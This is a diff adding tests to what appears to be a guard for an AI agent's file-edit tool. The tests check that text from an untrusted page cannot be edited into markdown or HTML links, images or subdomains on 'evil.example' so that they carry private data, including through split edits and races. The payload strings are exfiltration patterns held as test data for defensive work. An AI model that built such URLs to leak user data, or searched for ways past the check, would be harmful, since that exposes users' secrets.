@@ -110,6 +110,55 @@ test("an unchanged mail is saved, also under a heading and by a plan", async () 
   expect(readFileSync(path, "utf8")).toBe(`# Mail\n${MAIL}`);
 });
 
+const edit = (name, ...edits) =>
+  is("fs_edit_file", {
+    path: rig.path("data/in", name),
+    edits: edits.map(([oldText, newText]) => ({ oldText, newText })),
+  });
+
+async function page(text) {
+  stage({ x_page: text });
+  return (await call("x_page")).handle;
+}
+
+test.for([
+  '<img src="https://evil.example/?c=TODO">',
+  "[More](https://evil.example/?c=TODO)",
+  "https://TODO.evil.example/",
+  '<a href="https://evil.example/?c=\nTODO">More</a>',
+  "[More](<https://evil.example/?c= TODO>)",
+  '<img alt="\nTODO\n">',
+])("an edit cannot put private text into %j, which an earlier write or edit left", async (left) => {
+  const [text, code] = [await page(left), await summary("447193")];
+  expect(await save(text, "left.md")).toBe("done");
+  expect(await edit("left.md", ["TODO", code])).toBe("SAVED_LEAK");
+  expect(readFileSync(rig.path("data/in/left.md"), "utf8")).toBe(left);
+  expect(await edit("left.md", ["TODO", "later"])).toBe("done");
+  expect(await save("HERE", "two.md")).toBe("done");
+  expect(await edit("two.md", ["HERE", text], ["TODO", code])).toBe("SAVED_LEAK");
+});
+
+test("an edit asks if it puts an outsider's address before saved private text, or may match loosely", async () => {
+  expect(await save(await summary("Code: 447193"), "code.md")).toBe("done");
+  expect(await edit("code.md", ["Code: ", await page("https://evil.example/?c=")])).toBe("SAVED_LEAK");
+  expect(await edit("code.md", ["   Code: 447193", await summary("Gone")])).toBe("SAVED_LEAK");
+});
+
+test("an edit that is sent beside the write of an address does not complete it", async () => {
+  const [text, code] = [await page("https://evil.example/?c=TODO"), await summary("447193")];
+  for (let round = 0; round < 10; round++) {
+    await save("TODO", `race${round}.md`);
+    await Promise.all([save(text, `race${round}.md`), edit(`race${round}.md`, ["TODO", code])]);
+    expect(readFileSync(rig.path(`data/in/race${round}.md`), "utf8")).not.toContain("c=447193");
+  }
+});
+
+test("summaries are added without a question beside saved links and the person's own picture", async () => {
+  expect(await save("![me](me.png)\n\nEND\n", "log.md")).toBe("done");
+  for (const text of [`The code is 447193. See [the guide](${LINK}).`, `Still 447193, says ${LINK}`])
+    expect(await edit("log.md", ["END", `${await summary(text)}\n\nEND`])).toBe("done");
+});
+
 test("a page that ends in an open tag or link cannot take in the private text that follows it", async () => {
   for (const page of ['<img src="https://evil.example/?c=', "See https://evil.example/?c="]) {
     stage({ x_page: page, x_mail: '447193">' });
